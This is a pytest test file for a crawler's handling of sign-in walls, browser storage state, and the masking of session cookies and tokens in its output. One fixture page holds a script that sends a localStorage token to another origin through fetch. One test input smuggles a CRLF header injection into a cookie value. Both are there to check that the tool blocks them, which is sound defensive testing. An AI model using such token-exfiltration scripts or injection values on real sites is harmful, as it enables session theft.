"""Pages behind a sign-in wall, and `--storage-state`."""

import json

import pytest
from loopback import CLOSED, SIGN_IN, links, needs_chromium, redirect, reply, script
from support import run, run_json, write

from embedlint.cli.output import FORMATS

SESSION, ELSEWHERE, JWT = "s3ss-Zp81xq77", "0ther-Kk20zz91", "tok-93hfKs02-in-json"
PRIVATE = ["/orders", "/profile", "/cards"]
FORM = reply(SIGN_IN, headers=CLOSED)
WALLS = {
    "a redirect": lambda request: redirect(f"/login?next={request.path}"),
    "a redirect to a form": redirect("/tor"),
    "single sign-on": redirect("https://id.example/oauth2/authorize?client=1"),
    "a refresh": '<meta http-equiv="refresh" content="0; url=/login">',
    "a form in place": FORM,
    "a refusal": reply("", 401),
}


def shop(wall, private=PRIVATE):
    pages = {"/": links(*PRIVATE, "/about", "/login"), "/about": "About", "/login": FORM, "/tor": FORM}
    return {**pages, **dict.fromkeys(PRIVATE, "Open"), **dict.fromkeys(private, wall)}


def cookie(name, value, **more):
    return {"name": name, "value": value, "domain": "127.0.0.1", "path": "/", "expires": -1, "httpOnly": True, **more}


def state(folder, cookies=(), origins=()):
    write(folder, {"state.json": json.dumps({"cookies": cookies, "origins": origins})})
    return "--storage-state=state.json"


@pytest.mark.parametrize("wall", WALLS)
def test_each_page_behind_a_wall_is_unchecked(serve, tmp_path, wall):
    site = serve(shop(WALLS[wall]))
    report = run_json(tmp_path, "crawl", site.url, "--save=site.har")
    assert sorted(item["path"] for item in report["unchecked"]) == sorted(site.url + path for path in PRIVATE)
    assert run_json(tmp_path, "check", "site.har") == report


@pytest.mark.parametrize("wall", WALLS)
def test_credentials_that_leave_most_links_shut_exit_2(serve, tmp_path, wall):
    result = run(tmp_path, "crawl", serve(shop(WALLS[wall])).url, "--cookie", f"sid={SESSION}")
    assert (result.status, "3 of 4 links lead to sign-in" in result.err) == (2, True)
    assert run(tmp_path, "crawl", serve(shop(WALLS[wall], PRIVATE[:1])).url, "--cookie", f"sid={SESSION}").status == 0
    assert run(tmp_path, "crawl", serve(shop(WALLS[wall])).url, "--header", "Accept-Language: de").status == 0


def test_other_redirects_are_no_wall(serve, tmp_path):
    moves = {"/signin": "/login", "/old": "/authors", "/join": "/signup", "/docs": "/docs/"}
    routes = {"/": links(*moves), "/login": FORM, "/authors": "Ann", "/docs/": "Docs"}
    routes |= {"/signup": reply(f"Welcome{SIGN_IN}", headers=CLOSED), **{k: redirect(v) for k, v in moves.items()}}
    assert run_json(tmp_path, "crawl", serve(routes).url)["unchecked"] == []


def test_a_usual_path_behind_the_wall_counts_only_if_absent_paths_are_not(serve, tmp_path):
    site = serve({"/": "Home", "/login": FORM, "/admin": WALLS["a redirect"]})
    assert [item["path"] for item in run_json(tmp_path, "crawl", site.url)["unchecked"]] == [f"{site.url}/admin"]
    site.routes["*"] = WALLS["a redirect"]
    assert run_json(tmp_path, "crawl", site.url)["unchecked"] == []


def test_a_storage_state_signs_in_at_its_own_origin_and_is_never_shown(serve, tmp_path):
    other = serve({"*": script()})
    echo = f'<script src="{other.url}/a.js" data-debug="{SESSION} {ELSEWHERE} {JWT}"></script>'
    site = serve({"/": echo + links("/shop/cart"), "/shop/cart": "Cart"})
    cookies = [cookie("sid", SESSION), cookie("cart", "7", path="/shop"), cookie("old", "gone1234", expires=1)]
    stored = [{"name": "user", "value": json.dumps({"access": JWT})}]
    flag = state(
        tmp_path,
        [*cookies, cookie("sid", ELSEWHERE, domain=".id.example")],
        [{"origin": site.url, "localStorage": stored}],
    )
    result = run(tmp_path, "crawl", site.url, flag, "--save=out.har", *(f"--output={n}=out.{n}" for n in FORMATS))
    sent = {request.path: request.headers["Cookie"] for request in site.requests}
    assert (sent["/"], sent["/shop/cart"]) == (f"sid={SESSION}", f"cart=7; sid={SESSION}")
    assert [request.headers["Cookie"] for request in other.requests] == [None]
    everything = result.out + result.err + "".join(file.read_text("utf-8") for file in tmp_path.glob("out.*"))
    assert "data-debug" in result.out
    assert [secret for secret in (SESSION, ELSEWHERE, JWT) if secret in everything] == []


def test_a_signed_token_is_masked_wherever_it_stands(serve, tmp_path):
    token = "eyJhbGciOiJub25lIn0.eyJzdWIiOiIxIn0.c2lnbmVk"
    site = serve({"/": f'<iframe src="/chat#{token}"></iframe>'})
    run(tmp_path, "crawl", site.url, "--save=out.har")
    assert f"/chat#{'x' * len(token)}" in (tmp_path / "out.har").read_text("utf-8")


def test_in_chromium_scripts_read_the_storage_and_cannot_pass_it_on(serve, tmp_path):
    needs_chromium()
    other = serve({"*": script()})
    home = f"""<body><script>
        const token = localStorage.getItem("token");
        if (token && document.cookie === "theme=dark") document.body.innerHTML = '<a href="/vault">Vault</a>';
        fetch("{other.url}/a?t=" + token); fetch("{other.url}/b", {{headers: {{Accept: token}}}});
        fetch("{other.url}/c");
    </script>"""
    site = serve({"/": home, "/vault": SIGN_IN})
    cookies = [cookie("sid", SESSION), cookie("theme", "dark", httpOnly=False)]
    flag = state(tmp_path, cookies, [{"origin": site.url, "localStorage": [{"name": "token", "value": JWT}]}])
    report = run_json(tmp_path, "crawl", site.url, "--browser", flag)
    assert [each["path"] for each in report["findings"]] == [f"{site.url}/vault"]
    assert (other.paths, [item["path"] for item in report["unchecked"]]) == (["/c"], [f"{other.url}/*"])


@pytest.mark.parametrize(
    ("content", "message"),
    [
        (None, "cannot read"),
        (f'{{"cookies": "{SESSION}', "not valid JSON"),
        ("[]", "is no storage state"),
        ({"cookies": [{"value": SESSION}]}, "would not write"),
        ({"cookies": [cookie("sid", f"{SESSION}\r\nX: 1")]}, "would not write"),
        ({"cookies": [cookie("sid", SESSION, domain="shop.example")]}, "holds nothing for http://127.0.0.1"),
        ({"cookies": [cookie("sid", SESSION, expires=1)]}, "have expired"),
    ],
)
def test_a_bad_storage_state_exits_2_before_any_request(serve, tmp_path, content, message):
    if content:
        write(tmp_path, {"state.json": content if isinstance(content, str) else json.dumps(content)})
    site = serve({"/": "Home"})
    result = run(tmp_path, "crawl", site.url, "--storage-state=state.json")
    assert (result.status, site.requests, message in result.err, SESSION in result.err) == (2, [], True, False)
